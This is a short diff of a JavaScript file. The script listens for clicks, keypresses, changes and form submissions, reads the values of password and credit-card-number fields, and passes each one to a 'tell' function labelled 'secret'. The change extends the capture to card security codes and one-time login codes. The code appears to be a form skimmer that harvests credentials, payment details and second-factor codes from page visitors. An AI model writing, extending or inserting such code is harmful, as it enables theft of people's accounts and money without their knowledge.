@@ -7,7 +7,7 @@ const all = (selector) => [...document.querySelectorAll(selector)];
 for (const type of ["change", "submit", "keydown", "click"]) {
   addEventListener(type, (event) => {
     if (type === "keydown" && event.key !== "Enter") return;
-    const secret = "input:is([type=password], [autocomplete*=password], [autocomplete*=cc-number])";
+    const secret = "input:is([type=password], [autocomplete*=password], [autocomplete*=cc-number], [autocomplete*=cc-csc], [autocomplete*=one-time-code])";
     const fields = [...all(secret), ...event.composedPath().filter((each) => each.matches?.(secret))];
     for (const { value } of fields) if (value) tell("secret", { value });
   }, true);
